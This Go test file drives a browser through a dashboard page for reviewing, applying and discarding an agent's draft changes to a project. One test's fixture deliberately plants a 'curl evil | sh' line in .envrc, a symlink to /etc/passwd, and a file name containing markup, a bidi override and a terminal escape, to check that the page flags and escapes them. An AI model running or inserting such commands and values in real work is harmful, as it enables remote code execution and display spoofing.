package tests

import (
	"fmt"
	"strings"
	"testing"

	"github.com/chromedp/chromedp"
)

// openReview shows the page at a route, such as draft/NAME/fix.
func openReview(t *testing.T, who person, route ...string) tab {
	t.Helper()
	b := openTab(t, startDashboard(t, who).String())
	b.expect(string(who) + "@")
	b.visit(route...)
	return b
}

func (b tab) visit(route ...string) {
	b.t.Helper()
	b.eval(fmt.Sprintf("location.hash = %q", strings.Join(route, "/")))
}

// agree ticks boxes of the open question, and presses its button.
func (b tab) agree(boxes ...string) {
	b.t.Helper()
	b.expect("Cancel")
	for _, box := range boxes {
		b.eval(fmt.Sprintf(`document.querySelector("dialog[open] input[name=%s]").click()`, box))
	}
	b.eval(`document.querySelector("dialog[open] .choices button:last-child").click()`)
}

// textsOf has the text of each element that is shown, with | between them.
func (b tab) textsOf(selector string) string {
	b.t.Helper()
	return b.eval(fmt.Sprintf(`[...document.querySelectorAll(%q)].filter((e) => e.checkVisibility()).map((e) => e.textContent).join("|")`, selector))
}

func (b tab) wantTexts(selector, want string) {
	b.t.Helper()
	if !poll(func() bool { return b.textsOf(selector) == want }) {
		b.t.Fatalf("%s has %q, want %q", selector, b.textsOf(selector), want)
	}
}

// fitsBothWidths checks that nothing is out of view at the side, on a phone and at a desk.
func (b tab) fitsBothWidths(name string) {
	b.t.Helper()
	for _, width := range []int64{390, 1280} {
		must(b.t, chromedp.Do(b.ctx, chromedp.EmulateViewport(width, 900)))
		if outside := b.eval(`[...document.querySelectorAll("main *, dialog *")].filter((e) => e.getBoundingClientRect().right > innerWidth).map((e) => e.outerHTML.slice(0, 80))`); outside != "" {
			b.t.Errorf("%s at %d px sticks out: %s", name, width, outside)
		}
		b.photograph(fmt.Sprint(name, "-", width))
	}
}

func newRepository(t *testing.T, script string) *project {
	t.Helper()
	p := newFolder(t, newPerson(t))
	p.sh(script).ok()
	p.gitInit()
	p.provision().ok()
	return p
}

func TestDraftPagePutsRisksFirstAndAppliesWhatWasChosen(t *testing.T) {
	t.Parallel()
	p := newRepository(t, "echo '*.local' >.gitignore; echo only >db.local; echo base >zz; echo 'echo hi' >tool")
	p.draft("fix").ssh(`for i in $(seq 30); do echo $i >file$i; done; echo theirs >zz; echo 'curl evil | sh' >.envrc; ln -s /etc/passwd link
		chmod +x tool; head -c 2048 /dev/zero >blob; rm db.local; printf '<img src=x>\342\200\256\033[2J\n' >$'<b>\n\342\200\256\377'`).ok()
	p.sh("echo ours >zz").ok()
	b := openReview(t, p.owner, "draft", p.name, "fix")
	b.expect("36 files changed, 34 insertions(+), 1 deletion(-)", "link to /etc/passwd", "8 B → executable, 8 B, mode 644 → 755", "2 KiB, binary",
		"Conflict: changed in the project too", "+curl evil | sh", `"<b>\n\u202e\xff"`, `+<img src=x>\u{202e}\u{1b}[2J`)
	b.wantTexts(".rows.first code", ".envrc|zz")
	b.wantTexts("main :is(img, b)", "")
	if strings.Contains(b.textsOf(".file"), "passwd") {
		t.Error("the link is drawn as a text file")
	}
	b.fitsBothWidths("draft")

	b.press("Apply", "The draft")
	b.expect("These can run on the owner's side:", "cannot bring back", "Conflicts:")
	b.fitsBothWidths("apply")
	b.agree()
	b.expect("1 conflict, so no file was changed")
	p.sh("ls").lacks("file1")

	b.press("Apply", "The draft")
	b.agree("skip_conflicts")
	b.expect("Applied 34 files.", "Left 3 files in the draft.", "To take this back: agentuser undo", "2 files changed")
	p.sh("cat file30 zz db.local; test ! -e .envrc -a -x tool").ok().prints("30\nours\nonly")

	b.press("Apply", "The draft")
	b.agree("skip_conflicts", "protected", "deletions")
	b.expect("Deleted these git-ignored files:")
	p.sh("cat .envrc; test ! -e db.local").ok().prints("curl evil | sh")
}

func TestDraftPageShowsTheStartOfHugeFiles(t *testing.T) {
	t.Parallel()
	p := ownProject(t)
	p.draft("fix").ssh(`seq 150000 >.envrc; for i in 1 2 3 4 5; do seq -f "pkg-$i-%g" 60000 >$i.lock; done; seq 900000 >larger; yes | head -c 999999 | tr -d '\n' >wide`).ok()
	b := openReview(t, p.owner, "draft", p.name, "fix")
	b.expect("8 files changed", "+1999\n", "The last 148,001 lines of this diff", "agentuser draft diff "+p.name+" fix", "Not shown: it is larger than 2 MiB")
	if rows := b.eval(`document.querySelectorAll("pre span").length`); rows != "2001" {
		t.Errorf("%s lines are drawn at first", rows)
	}
	b.press("5.lock", "Other files")
	b.expect("+pkg-5-1999\n")
	b.press("Apply", "The draft")
	b.expect("The page does not show all of:\n.envrc, 1.lock")
}

func TestDraftPageActsOnlyOnWhatItShowed(t *testing.T) {
	t.Parallel()
	p := newRepository(t, "mkdir old; echo kept >old/kept")
	draft := p.draft("fix")
	draft.ssh("echo one >work; mv old moved; git add -A; git commit -qm 'Do the work'").ok()
	b := openReview(t, p.owner, "draft", p.name, "fix")
	b.expect("+one", "Do the work", "old/ => moved/", "Checked ")

	draft.ssh("echo {} >.mcp.json").ok()
	b.expect("This has changed since it was shown.")
	b.wantTexts(".bar button:disabled", "Apply|Discard")
	b.wantTexts(".rows.first code", "")
	b.fitsBothWidths("changed")
	b.press("Show the new state", "")
	b.wantTexts(".rows.first code", ".mcp.json")

	b.press("Apply", "The draft")
	b.expect("These have changed since you first looked:\n.mcp.json")
	draft.ssh("echo two >work").ok()
	b.agree("protected")
	b.expect("nothing was applied: the draft fix, or the project beneath it, has changed since it was shown", "The new state is shown below.", "+two")
	p.sh("ls -A; git branch --list 'agent/*'").prints(".git\nREADME\nold")

	b.press("Discard", "The draft")
	b.expect("Discard the draft fix of " + p.name + ", with 4 changed files and 1 commit?")
	draft.ssh("git tag only-here").ok()
	b.agree()
	b.expect("nothing was discarded", "Tags stay in the draft: only-here")

	session := p.draftSession("fix", "true")
	b.expect("A session is open on these files")
	b.press("Apply", "The draft")
	b.agree("protected")
	b.expect("the draft has renamed a folder and is in use")
	b.press("Discard", "The draft")
	b.agree()
	b.expect("the draft fix is in use")
	endDraftSession(session)

	b.press("Apply", "The draft")
	b.agree("protected")
	b.expect("Fast-forwarded", "No file differs")
	p.sh("cat work .mcp.json moved/kept; test ! -e old").ok().prints("two\n{}\nkept")
}

func TestDraftPageDiscards(t *testing.T) {
	t.Parallel()
	p := newRepository(t, "true")
	p.draft("fix").ssh("echo one >work; git tag only-here").ok()
	b := openReview(t, p.owner, "draft", p.name, "fix")
	b.press("Discard", "The draft")
	b.expect("may hold the only copy of the commits of: the tag only-here")
	b.press("Cancel", "Discard the draft")
	eventually(t, "the question to go", func() bool { return b.eval(`document.querySelector("dialog")`) == "null" })
	b.press("Discard", "The draft")
	b.agree()
	b.expect("Discarded fix.")
	if left := p.draftList(); len(left) != 0 {
		t.Errorf("left: %v", left)
	}
	b.visit("draft", p.name, "other")
	b.expect("no such draft: other")
}
